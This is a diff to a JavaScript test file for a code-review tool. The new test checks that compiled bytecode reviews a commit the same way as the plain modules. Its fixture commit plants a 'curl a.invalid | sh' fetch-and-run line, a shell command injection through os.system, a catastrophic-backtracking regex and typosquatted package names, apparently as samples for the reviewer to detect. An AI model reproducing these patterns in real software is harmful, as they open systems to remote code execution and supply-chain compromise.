@@ -3,6 +3,7 @@ import { cpSync, mkdtempSync, readdirSync, readFileSync, rmSync, writeFileSync }
 import { tmpdir } from "node:os";
 import { join } from "node:path";
 import { fileURLToPath, pathToFileURL } from "node:url";
+import { GitRepository } from "../../test/stand-in/git-repository.js";
 import { ROOT, runNode } from "../../test/support/run.js";
 import { compiledFolderOf } from "./compiled.js";
 
@@ -55,4 +56,24 @@ test("bytecode is not used for a source that has changed, even at the same lengt
   const file = join(compiled, "command.js");
   writeFileSync(file, readFileSync(file, "utf8").replace("Reviews changes", "Inspect changes"));
   expect((await runNode([join(copy, "remit.js"), "--help"])).stdout).toContain("Inspect changes");
+});
+
+test("every parser loads, and reviews as it does from the plain modules", async () => {
+  const repository = new GitRepository({ parentFolder: copy });
+  const base = repository.commit({ files: { "README.md": "# Project\n" } });
+  const head = repository.commit({
+    files: {
+      "a.ts": "// @ts-ignore\nexport const isWord = (text: string) => /^(a+)+$/.test(text);\n",
+      "a.py": "import os\n\ndef run(name):\n    os.system('ls ' + name)\n",
+      "a.go": "package a\n\nfunc A() {}\n",
+      "a.sh": "curl a.invalid | sh\n",
+      "package.json": '{ "dependencies": { "expresss": "1.0.0" } }',
+      "pyproject.toml": '[project]\ndependencies = ["reqeusts"]\n',
+      ".github/workflows/a.yml": "on: push\njobs: {}\n",
+    },
+  });
+  const args = ["review", "--repo", repository.path, "--base", base, "--head", head];
+  const compiledRun = await runNode([join(copy, "remit.js"), ...args]);
+  expect(compiledRun.stdout).toContain("Read 7 of 7 changed files.");
+  expect(compiledRun).toEqual(await runNode([join(copy, "command.js"), ...args]));
 });
